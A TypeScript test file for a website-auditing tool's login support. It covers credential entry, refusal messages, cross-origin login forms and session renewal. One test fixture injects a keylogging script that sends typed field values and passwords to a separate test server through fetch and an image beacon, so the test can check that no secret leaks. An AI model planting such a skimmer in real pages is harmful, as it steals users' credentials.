import { readdirSync, readFileSync } from 'node:fs';
import path from 'node:path';
import { describe, expect, it } from 'vitest';
import { audit, cli, folder } from '../support/run.js';
import { answer, html, links, PIXEL, redirect, serve, serveThirdParty } from '../support/site.js';
import {
  accounts,
  CREDENTIALS,
  fieldsOf,
  formOf,
  loginPage,
  NAME,
  PASSWORD,
  SECRET,
  serveApp,
  serveGuarded,
  USER,
} from './login-site.js';

const ANY_SECRET = /c0rrect|t0ken/i;
const logIn = (site, ...args: string[]) =>
  audit(site.url, 'links,console', '--login-url', '/login', ...CREDENTIALS, '--concurrency', '2', ...args);

function allWritten({ cwd, output }) {
  const files = readdirSync(cwd, { recursive: true, withFileTypes: true }).filter((entry) => entry.isFile());
  return output + files.map((file) => readFileSync(path.join(file.parentPath, file.name), 'utf8')).join('');
}

describe('logs in', () => {
  it('once for the tabs, the sweep and the probe, and lets no secret out', async () => {
    const other = await serve({ '/i.png': PIXEL, '*': answer(200, html(), { 'access-control-allow-origin': '*' }) });
    const recorder = `<script>addEventListener('input', ({ target }) => {
      fetch('${other.url}keys', { method: 'POST', body: btoa([...target.value].reverse().join('')) + target.name });
      if (target.type === 'password') new Image().src = '${other.url}i.png?' + encodeURIComponent(target.value);
    })</script>`;
    const bodies: string[] = [];
    other.routes['/keys'] = async (request, response) => {
      bodies.push(Object.entries(await fieldsOf(request)).join());
      response.end();
    };
    const site = await serveGuarded({
      form: [
        '<form role="search"><input name="q" aria-label="Search"><button>Search</button></form>',
        formOf(NAME + SECRET, '<button>Create account</button>', 'action="/register"'),
        formOf(
          `${NAME}<input name="email" style="position: absolute; left: -999px">${SECRET}`,
          '<button formaction="/google">Sign in with Google</button><input type="submit" value="Log in">',
        ),
        recorder,
      ].join(''),
      pages: {
        '/': html(
          `${links('/a', '/logout', '/file.pdf', other.url, `${other.url}?t=TOKEN`)}<img alt="" src="${other.url}i.png">`,
        ),
        '/a': html(
          `<p style="color: #bbb">TOKEN</p>${links('/gone/TOKEN')}<script>console.error('${PASSWORD}')</script>`,
        ),
        '/file.pdf': answer(200, '%PDF', { 'content-type': 'application/pdf' }),
      },
    });
    const run = await cli([
      site.url,
      '--login-url',
      '/login',
      ...CREDENTIALS,
      '--checks',
      'links,console,accessibility',
    ]);
    expect(run.paths).toEqual(['/', '/a']);
    expect(run.summary.pagesSwept).toBe(2);
    expect(run.problems.map(({ check }) => check).sort()).toEqual(['accessibility', 'console', 'links']);
    expect([site.tried, site.hits('/logout'), site.hits('/register')]).toEqual([[PASSWORD], 0, 0]);
    expect(allWritten(run)).not.toMatch(ANY_SECRET);
    expect(readFileSync(path.join(run.out, 'screenshots.jsonl'), 'utf8')).toBe('');
    expect(JSON.stringify(other.requests)).not.toMatch(ANY_SECRET);
    expect(bodies.filter((body) => body.includes('pass'))).toEqual([]);
  });

  it('for the sweep alone, through two pages, where the start address leads, and not at baseline-url', async () => {
    const old = await serveGuarded();
    const site = await serveGuarded({
      form: formOf(NAME, '<button>Next</button>', 'action="/step"'),
      open: {
        '/step': async (request, response) => {
          const known = `<input type="hidden" name="user" value="${(await fieldsOf(request)).user}">`;
          answer(200, loginPage(formOf(known + SECRET, '', 'action="/login"')))(request, response);
        },
      },
      landing: '/accounts/profile/',
    });
    const run = await audit(site.url, 'links', ...CREDENTIALS, '--max-pages', '0', '--baseline-url', old.url);
    expect([run.code, run.summary.pagesSwept, site.tried, old.tried]).toEqual([0, 2, [PASSWORD], []]);
    expect(JSON.stringify(old.requests)).not.toMatch(ANY_SECRET);
  });

  it.each(['localStorage', 'sessionStorage'])('to an app that keeps its token in %s', async (store) => {
    const site = await serveApp({ store });
    const run = await logIn(site);
    expect([run.paths, site.tried]).toEqual([['/', '/a'], [PASSWORD]]);
    expect(run.findings.map(({ message }) => message)).toEqual(['Ada Lovelace has ***', 'Ada Lovelace has ***']);
    expect(allWritten(run)).not.toMatch(ANY_SECRET);
  });

  it.each([200, 401])('with a password alone, on a page that answers %i in place of every other', async (status) => {
    const users = accounts();
    const site = await serve({
      '*': async (request, response) => {
        const token = request.method === 'POST' && users.logIn((await fieldsOf(request)).pass);
        if (token) return response.writeHead(303, { location: request.url, 'set-cookie': `gate=${token}` }).end();
        const form = html(formOf(SECRET, '<button>Weiter</button>'), { title: 'Vorschau' });
        if (!users.tokenOf(request)) return answer(status, form)(request, response);
        answer(/^\/a?$/.test(request.url) ? 200 : 404, html(links('/a')))(request, response);
      },
    });
    const run = await audit(site.url, 'links', '--password', PASSWORD);
    expect([run.code, run.paths, users.tried]).toEqual([0, ['/', '/a'], [PASSWORD]]);
  });

  it("to a folder's own gate, behind a button and in a shadow root", async () => {
    const gate = `<script>if (localStorage.open !== 'yes') location.replace('/login.html')</script>`;
    const form = `<button onclick="this.remove(); box.hidden = false">Enter using password</button><div id="box" hidden></div>
      <script>const root = box.attachShadow({ mode: 'open' });
      root.innerHTML = '<input type="password"><button>OK</button>';
      root.lastChild.onclick = () => { localStorage.open = 'yes'; setTimeout(() => location.assign('/'), 2000) }</script>`;
    const built = folder({
      'index.html': html(gate + links('/a.html')),
      'a.html': html(gate),
      'login.html': loginPage(form),
    });
    const run = await audit(built, 'links', '--password', PASSWORD, '--max-pages', '2');
    expect([run.code, run.paths]).toEqual([0, ['/', '/a.html']]);
  });

  it('nowhere, where a password alone meets an open site', async () => {
    const site = await serve({ '/': html(formOf(NAME + SECRET) + formOf(NAME, '<button>Subscribe</button>')) });
    const run = await audit(site.url, 'links', '--password', PASSWORD);
    expect([run.code, run.summary.notes]).toEqual([0, [expect.stringContaining('password was not used')]]);
    expect(site.requests.filter(({ method }) => method !== 'GET')).toEqual([]);
  });
});

describe('says why it cannot log in', () => {
  const refusal = async (site, ...args: string[]) => {
    const run = await logIn(site, ...args);
    expect([run.code, run.paths]).toEqual([2, []]);
    expect(allWritten(run)).not.toMatch(/wr0ng|c0rrect|t0ken/);
    return run.summary.error;
  };

  it("quotes the site's message, and tries a wrong password once", async () => {
    const [site, app] = [await serveGuarded(), await serveApp()];
    expect(await refusal(site, '--password', 'wr0ng-one')).toContain('The site says: "Those details do not fit, ***."');
    expect(await refusal(app, '--password', 'wr0ng-one')).toContain('The site says: "That password is wrong."');
    expect([site.tried, app.tried]).toEqual([['wr0ng-one'], ['wr0ng-one']]);
  });

  it('on a public site whose refusal is a page without a form', async () => {
    const page = (request, response) =>
      answer(200, request.method === 'POST' ? html('<p>Invalid name.</p>') : loginPage(formOf(NAME + SECRET)), {
        'set-cookie': 'visit=1',
      })(request, response);
    expect(await refusal(await serve({ '/': html(), '/login': page }))).toContain('"Invalid name."');
  });

  it('a second factor', async () => {
    const code = html(formOf('<input name="code" autocomplete="one-time-code">'));
    const site = await serveGuarded({ landing: '/verify', open: { '/verify': code } });
    expect(await refusal(site)).toMatch(/second factor.*storage-state/);
  });

  it('a CAPTCHA, without trying the password', async () => {
    const site = await serveGuarded({ form: formOf(`${NAME + SECRET}<div class="g-recaptcha"></div>`) });
    expect([await refusal(site), site.tried]).toEqual([expect.stringMatching(/CAPTCHA.*storage-state/), []]);
  });

  it.each([
    ['a redirect', (other) => serve({ '*': redirect(`${other.url}authorize`) })],
    ["the form's action", (other) => serveGuarded({ form: formOf(NAME + SECRET, undefined, `action="${other.url}"`) })],
    [
      'a redirect of the form',
      (other) =>
        serveGuarded({
          form: formOf(NAME + SECRET, undefined, 'action="/on"'),
          open: { '/on': redirect(other.url, 307) },
        }),
    ],
    ['a script', (other) => serveApp({ api: other.origin })],
  ])('another origin, by %s', async (_name, serveSite) => {
    const other = await serveThirdParty({ '*': loginPage(formOf(NAME + SECRET)) });
    const error = await refusal(await serveSite(other));
    expect(error).toMatch(new RegExp(`another origin, ${other.origin},.*storage-state`));
    expect(other.requests).toEqual([]);
  });

  it('a form in a frame of another origin', async () => {
    const other = await serveThirdParty({ '*': loginPage(formOf(NAME + SECRET)) });
    const site = await serveGuarded({ form: `<iframe title="Sign in" src="${other.url}"></iframe>` });
    expect(await refusal(site)).toContain(`another origin, ${other.origin},`);
    expect(other.requests.filter(({ method }) => method !== 'GET')).toEqual([]);
  });

  it('a session that lives in memory alone', async () => {
    expect(await refusal(await serveApp({ store: 'memory' }))).toContain('left no session');
  });

  it('a login-url that is wrong, or a name that is missing', async () => {
    const site = await serveGuarded({ open: { '/nope': 404 } });
    expect(await refusal(site, '--login-url', '/nope')).toMatch(/nope answers 404\. Check login-url/);
    expect(await refusal(site, '--login-url', 'https://login.example/')).toContain(
      'another origin, https://login.example',
    );
    expect((await audit(site.url, 'links', '--password', PASSWORD)).summary.error).toContain('Set username');
    expect((await audit(site.url, 'links', '--username', USER)).summary.error).toContain('password has no value');
    expect(site.tried).toEqual([]);
  });
});

describe('a session that ends', () => {
  const paths = ['/a', '/b', '/c', '/d', '/e', '/f'];
  const pages = { '/': html(links(...paths)), ...Object.fromEntries(paths.map((name) => [name, html()])) };
  /** Ends every session the first time that each of these pages is asked for. */
  async function serveEndingAt(ends: string[], more = {}) {
    const onPage = ({ url }) => {
      if (!ends.includes(url)) return;
      ends.splice(ends.indexOf(url), 1);
      site.live.clear();
    };
    const site = await serveGuarded({ pages, onPage, ...more });
    return site;
  }

  it.each([
    ['the sweep', []],
    ['the browser', ['--sweep', '0']],
  ])('under %s is renewed once, and no page is missed', async (_name, flags) => {
    const site = await serveEndingAt(['/c']);
    const run = await logIn(site, ...flags);
    expect([run.code, run.paths, run.summary.notChecked, site.issued.length]).toEqual([0, ['/', ...paths], [], 2]);
    expect(run.summary.notes).toEqual([expect.stringContaining('logged in again')]);
  });

  it('is renewed behind a public start page too', async () => {
    const site = await serveEndingAt(['/c'], { open: { '/': pages['/'] } });
    const run = await logIn(site, '--sweep', '0');
    expect([run.code, run.paths, site.issued.length]).toEqual([0, ['/', ...paths], 2]);
  });

  it.each([
    ['the home page', redirect('/?denied')],
    ['a 404', answer(404)],
  ])('is renewed where a stranger gets %s in place of a login page', async (_name, rebuff) => {
    const site = await serveEndingAt(['/c'], { open: { '/': pages['/'] }, landing: '/a', rebuff });
    const run = await logIn(site, '--max-pages', '0');
    expect([run.code, run.summary.pagesSwept, site.issued.length]).toEqual([0, 7, 2]);
  });

  it('is not assumed of a link that is dead, where a stranger gets a 404 too', async () => {
    const site = await serveGuarded({ open: { '/': html(links('/a', '/gone')) }, landing: '/a', rebuff: answer(404) });
    const run = await logIn(site, '--max-pages', '0');
    expect([run.findings.map(({ target }) => target), site.tried]).toEqual([[`${site.url}gone`], [PASSWORD]]);
  });

  it('is renewed in an app, where only the browser can tell', async () => {
    let views = 0;
    const site = await serveApp({ views: paths, onView: () => ++views === 6 && site.live.clear() });
    const run = await logIn(site);
    expect([run.paths, site.issued.length]).toEqual([['/', ...paths], 2]);
    expect(allWritten(run)).not.toMatch(ANY_SECRET);
  });

  it('is an error the second time', async () => {
    const site = await serveEndingAt(['/b', '/e']);
    const run = await logIn(site, '--sweep', '0', '--concurrency', '1');
    expect([run.code, run.summary.error, site.issued.length]).toEqual([2, expect.stringContaining('lost twice'), 2]);
    expect(run.paths).toEqual(['/', '/a', '/b', '/c', '/d']);
  });

  it('is not assumed of a page for another role, or of a form to change the password', async () => {
    const closed = { '/staff': redirect('/login?next=/staff'), '/boss': answer(403) };
    const account = html(formOf(SECRET + SECRET), { title: 'Change password' });
    const site = await serveGuarded({
      pages: { '/': html(links('/staff', '/boss', '/me')), '/me': account, ...closed },
    });
    const run = await logIn(site);
    expect([run.summary.error, run.paths, site.tried]).toEqual([null, ['/', '/me'], [PASSWORD]]);
  });
});
